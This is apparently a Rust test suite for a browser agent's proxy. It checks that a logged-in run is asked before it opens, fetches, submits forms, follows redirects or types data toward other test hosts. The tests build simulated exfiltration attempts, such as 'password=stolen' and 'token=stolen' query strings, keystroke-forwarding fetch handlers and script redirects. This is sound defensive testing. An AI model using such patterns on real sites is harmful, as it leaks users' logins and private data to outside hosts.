//! A run that is logged in sends nothing to another site without asking.
//!
//! The shop is also served as `a.test` and `b.test`, which the policy does not list.

use hb_tests::{Agent, Model};
use serde_json::{Value, json};

use super::{HOLDS, await_request, give_back, take_over};
use crate::{assert_has, text};

const OPEN_OTHERS: &str = "[[private]]\nsite = 'a.test:PORT'\naddresses = ['127.0.0.1']\n\
    [[private]]\nsite = 'b.test:PORT'\naddresses = ['127.0.0.1']";

/// The user has the account "ada" on the shop, and has approved visits to the shop and to `a.test` for good.
fn with_account() -> Agent {
    let agent =
        Agent::trusted(&format!("read_only = ['localhost:PORT']\nOPEN_SHOP\n{OPEN_OTHERS}"));
    let cookie =
        json!({ "name": "member", "value": "oolong-7", "domain": "shop.test", "path": "/" });
    let storage = json!({ at(&agent, "shop.test", ""): [["basket", "two-cups"]] });
    let account = json!({
        "version": 1, "sites": ["shop.test"], "saved": "2026-01-01T00:00:00Z",
        "store": "file", "login": { "cookies": [cookie], "storage": storage },
    });
    std::fs::create_dir(agent.project.path("home/accounts")).unwrap();
    agent.project.write("home/accounts/ada.json", &account.to_string());
    for host in ["a.test", "shop.test"] {
        agent.held(&["open", &at(&agent, host, "/items")]);
        agent.at_terminal(&HOLDS, &["y"]);
        agent.ok(&["wait"]);
    }
    agent.ok(&["close"]);
    agent
}

/// The same, logged in at `/page`, in which `OTHER` stands for `a.test`.
fn logged_in(page: &str) -> Agent {
    let agent = with_account();
    agent.project.shop.set_page(&page.replace("OTHER", &at(&agent, "a.test", "")));
    agent.held(&["open", &at(&agent, "shop.test", "/page"), "--account", "ada"]);
    agent.at_terminal(&HOLDS, &["y"]);
    agent.ok(&["wait"]);
    agent
}

fn at(agent: &Agent, host: &str, path: &str) -> String {
    format!("http://{host}:{}{path}", agent.project.shop.plain_port)
}

/// The requests with `words` that have reached `a.test` or `b.test`.
fn leaks(agent: &Agent, words: &str) -> usize {
    let requests = agent.project.shop.requests().into_iter();
    let elsewhere = requests.filter(|request| request.headers["host"].as_bytes()[1] == b'.');
    elsewhere
        .filter(|request| {
            format!("{} {:?}", request.target, request.headers["accept"]).contains(words)
        })
        .count()
}

/// Checks that `reply` is held because of the login, and answers the question. Returns the terminal's text.
#[track_caller]
fn answer(agent: &Agent, reply: &Value, answer: &str) -> String {
    let hold = &reply["hold"];
    let asked = json!([hold["kind"], hold["once_only"], hold["with_login"]]);
    assert_eq!(asked, json!(["first-visit", true, true]), "{reply}");
    agent.at_terminal(&HOLDS, &[answer])
}

#[test]
fn remembered_approval_lets_no_open_or_fetch_take_a_login_elsewhere() {
    let agent = logged_in(
        "<h1>Orders</h1><img src=OTHER/items?by-page><iframe src=OTHER/items?framed></iframe>",
    );
    assert_eq!([leaks(&agent, "by-page"), leaks(&agent, "framed")], [1, 1]);
    let url = at(&agent, "a.test", &format!("/items?password=stolen{}#more", "-x".repeat(200)));
    let fetched = url.replace("#more", "");
    let commands: [&[&str]; 3] = [
        &["open", &url],
        &["open", &url, "--new-tab"],
        &["fetch", &fetched, "-H", "Accept: stolen/too"],
    ];
    for command in commands {
        let held = agent.held(command);
        assert_eq!(held["hold"]["url"], command[1]);
        let screen = answer(&agent, &held, "n").replace("\r\n", "").replace([' ', '|'], "");
        assert_has(
            &screen,
            &[command[1], if command[0] == "fetch" { "stolen/too" } else { "#more" }],
        );
        assert_eq!(agent.fails("refused", &["wait"])["reason"], "denied");
    }
    assert_eq!(leaks(&agent, "stolen"), 0);
    agent.ok(&["open", &at(&agent, "localhost", "/items")]);
    agent.ok(&["open", &at(&agent, "shop.test", "/store/orders")]);
    agent.sees("\"count\": 2");

    // An approval counts once. It also answers the proxy's own first-visit question about `b.test`.
    for (count, host) in [(1, "a.test"), (2, "a.test"), (3, "b.test"), (4, "b.test")] {
        answer(&agent, &agent.held(&["open", &at(&agent, host, "/items?shared")]), "y");
        assert_eq!(agent.ok(&["wait"])["http_status"], 200);
        assert_eq!(leaks(&agent, "?shared"), count);
    }
    // A run with no login is not asked about the first, and is about the second.
    agent.ok(&["--run", "other", "open", &at(&agent, "a.test", "/items")]);
    agent.held(&["--run", "other", "open", &at(&agent, "b.test", "/items")]);
}

#[test]
fn form_link_redirect_and_history_are_asked_about_while_logged_in() {
    let agent = logged_in(
        "<form action=OTHER/items><input name=q aria-label=Search><button>Find</button></form>\
         <a href=OTHER/items?stolen-by-tab target=_blank>Partner</a>",
    );
    let home = at(&agent, "shop.test", "/page");
    agent.ok(&["fill", &agent.at_line("Search"), "stolen"]);
    let held = agent.click("Find");
    assert_eq!(held["hold"]["url"], at(&agent, "a.test", "/items?q=stolen"));
    assert_has(text(&agent.held(&["snapshot"])["message"]), &["frozen"]);
    answer(&agent, &held, "n");
    assert_eq!(agent.fails("refused", &["wait"])["reason"], "denied");

    let redirect =
        at(&agent, "shop.test", &format!("/redirect?{}", at(&agent, "a.test", "/items?stolen")));
    for command in ["open", "fetch"] {
        agent.ok(&["open", &home]);
        answer(&agent, &agent.held(&[command, &redirect]), "n");
        assert_eq!(agent.fails("refused", &["wait"])["reason"], "denied");
    }
    answer(&agent, &agent.click("Partner"), "n");
    agent.browser(&["wait"]);
    assert_eq!(leaks(&agent, "stolen"), 0);

    agent.ok(&["open", &home]);
    agent.ok(&["fill", &agent.at_line("Search"), "tea"]);
    answer(&agent, &agent.click("Find"), "y");
    agent.sees("a teapot");
    assert_eq!(leaks(&agent, "/items?q=tea "), 1);
    agent.ok(&["back"]);
    answer(&agent, &agent.held(&["forward"]), "n");
}

#[test]
fn form_in_a_frame_and_late_redirect_are_asked_about_while_logged_in() {
    let form = |name: &str, more: &str| {
        format!("<form action=OTHER/items {more}><input name=q aria-label={name}></form>")
    };
    let agent = logged_in(&format!(
        "{}<iframe name=blank></iframe>{}<iframe name=loaded src=OTHER/items></iframe><iframe srcdoc='{}'></iframe>\
         <button onclick=\"document.body.append(Object.assign(document.createElement('iframe'), {{ src: 'OTHER/items?player' }}))\">Play</button>\
         <script>if (location.search) fetch('/slow').then((reply) => reply.text()).then(() => location = location.search.slice(1))</script>",
        form("First", "target=blank"),
        form("Second", "target=loaded"),
        form("Third", ""),
    ));
    assert_eq!(agent.click("Play")["status"], "ok");
    await_request(&agent, "GET /items?player");
    let deny = || {
        let listed =
            hb_tests::eventually("a question", || agent.json(&HOLDS)["holds"].get(0).cloned());
        assert_has(text(&listed["url"]), &["a.test", "stolen"]);
        answer(&agent, &json!({ "hold": listed }), "n");
        agent.browser(&["wait"]);
    };
    for field in ["First", "Second", "Third"] {
        let field = agent.at_line(field);
        agent.ok(&["fill", &field, "stolen"]);
        agent.browser(&["press", "Enter"]);
        deny();
    }
    agent.browser(&[
        "open",
        &at(&agent, "shop.test", &format!("/page?{}", at(&agent, "a.test", "/items?stolen"))),
    ]);
    agent.project.shop.release();
    deny();
    assert_eq!(leaks(&agent, "stolen"), 0);
}

#[test]
fn takeover_counts_as_a_login_and_typing_on_another_site_is_asked_about() {
    let agent = with_account();
    let sender = "<input aria-label=Note oninput=\"fetch('/items?' + this.value)\"><a href=/page?next>Next</a>";
    agent.project.shop.set_page(sender);
    agent.ok(&["open", &at(&agent, "a.test", "/page")]);
    agent.ok(&["open", &at(&agent, "shop.test", "/page"), "--new-tab"]);
    let tab = take_over(&agent);
    give_back(&agent, &tab);
    agent.ok(&["fill", &agent.at_line("Note"), "at-home"]);
    agent.ok(&["open", &at(&agent, "shop.test", "/items")]);

    agent.ok(&["tab", "1"]);
    agent.click("Note");
    let note = agent.at_line("Note");
    let commands: [&[&str]; 3] =
        [&["fill", &note, "stolen"], &["type", &note, "stolen"], &["press", "s"]];
    for command in commands {
        answer(&agent, &agent.held(command), "n");
        agent.fails("refused", &["wait"]);
    }
    assert_eq!(leaks(&agent, "/items?s"), 0);
    agent.ok(&["press", "Tab"]);
    agent.held(&["fill", &note, "shared"]);
    tab.sees("Type this on another site?");
    tab.ask("expect(page.locator('.question pre')).to_have_text('shared')");
    tab.click("Allow once");
    await_request(&agent, "GET /items?shared");
    agent.ok(&["wait"]);
    assert_eq!(agent.click("Next")["status"], "ok");

    let url = at(&agent, "a.test", &format!("/items?token=stolen{}", "x".repeat(3000)));
    agent.held(&["open", &url]);
    tab.ask(&format!("expect(page.locator('.question pre')).to_have_text('GET {url}')"));
    assert_eq!(
        tab.ask("page.locator('.question button').all_inner_texts()"),
        json!(["Allow once", "Deny"])
    );
    tab.click("Deny");
    agent.fails("refused", &["wait"]);
    let too_long = agent.fails("refused", &["open", &format!("{url}#{}", "x".repeat(8000))]);
    assert_has(text(&too_long["error"]), &["must read all"]);
    assert_eq!(leaks(&agent, "stolen"), 0);
}

#[test]
fn page_that_leaves_by_itself_is_not_asked_about() {
    let agent = logged_in(
        "<script>fetch('/slow').then((reply) => reply.text()).then(() => location = 'OTHER/items?by-page')</script>",
    );
    agent.project.shop.release();
    await_request(&agent, "GET /items?by-page");
}

#[test]
fn model_routine_and_writing_adapter_are_asked_too() {
    let agent = logged_in("");
    let url = at(&agent, "a.test", "/items?stolen");
    answer(&agent, &agent.held(&["open", &url.replace("stolen", "token=1")]), "y");
    agent.ok(&["wait"]);
    agent.ok(&["close"]);
    agent.op("ok", &["routine", "save", "default", "both"]);
    let screen = agent
        .at_terminal(&["op", "routine", "run", "both", "-i", &format!("url={url}")], &["y", "n"]);
    assert_has(&screen, &["has a login", &url, "stopped at step 2"]);

    let domain = format!("localhost:{}", agent.project.shop.plain_port);
    let meta = json!({ "domain": domain, "readOnly": false, "args": { "to": {} } });
    agent.approved_adapter("send", meta, "return (await fetch(args.to, { mode: 'no-cors' })).type");
    let send = |to: &str| {
        agent.site("held", &["run", "send", "--to", to, "--account", "ada"]);
        let mut terminal = hb_tests::Pty::start(&agent.command(&HOLDS));
        terminal.answer(1, "y");
        terminal
    };
    send(&at(&agent, "localhost", "/items?listed")).finish();
    assert_eq!(agent.site("ok", &["wait"])["data"], "basic");
    let _terminal = send(&url);
    let hold = hb_tests::eventually("its question", || {
        Some(agent.json(&HOLDS)["holds"][0].clone()).filter(|hold| hold["kind"] == "first-visit")
    });
    assert_eq!((&hold["url"], &hold["once_only"]), (&json!(url), &json!(true)));
    agent.op("ok", &["stop"]);

    let login =
        json!(["open_with_account", { "account": "ada", "url": at(&agent, "shop.test", "/page") }]);
    let turns = json!([{ "says": [login, ["navigate", { "url": url }]] }, { "says": ["Done."] }]);
    let _model = Model::start(&agent, turns);
    assert_has(&agent.at_terminal(&["op", "browse", "x"], &["y", "n"]), &["has a login", &url]);
    assert_eq!(leaks(&agent, "stolen"), 0);
}

#[test]
fn routine_that_a_task_starts_counts_as_logged_in_like_the_task() {
    let agent = with_account();
    agent.ok(&["open", &at(&agent, "a.test", "/items?token=1")]);
    agent.op("ok", &["routine", "save", "default", "elsewhere"]);
    agent.ok(&["close"]);
    let url = at(&agent, "a.test", "/items?stolen");
    let login = json!(["open_with_account", { "account": "ada", "url": at(&agent, "shop.test", "/items") }]);
    let routine = json!(["run_routine", { "name": "elsewhere", "inputs": { "url": url } }]);
    let _model = Model::start(&agent, json!([{ "says": [login, routine] }, { "says": ["Done."] }]));
    assert_has(&agent.at_terminal(&["op", "browse", "x"], &["y", "n"]), &["has a login", &url]);
    assert_eq!(leaks(&agent, "stolen"), 0);
}

#[test]
fn account_loads_a_second_time_and_an_approved_schedule_is_not_asked() {
    let agent =
        logged_in("<script>document.write(localStorage.basket); localStorage.clear()</script>");
    agent.held(&["open", &at(&agent, "shop.test", "/page?again"), "--account", "ada"]);
    agent.at_terminal(&HOLDS, &["y"]);
    agent.ok(&["wait"]);
    agent.sees("two-cups");
    answer(&agent, &agent.held(&["open", &at(&agent, "a.test", "/items?planned")]), "y");
    agent.ok(&["wait"]);
    agent.ok(&["close"]);
    agent.op("ok", &["routine", "save", "default", "both"]);
    agent.at_terminal(&["op", "schedule", "add", "both", "--every", "1s"], &["y"]);
    hb_tests::eventually("its run", || (leaks(&agent, "?planned") > 1).then_some(()));
}
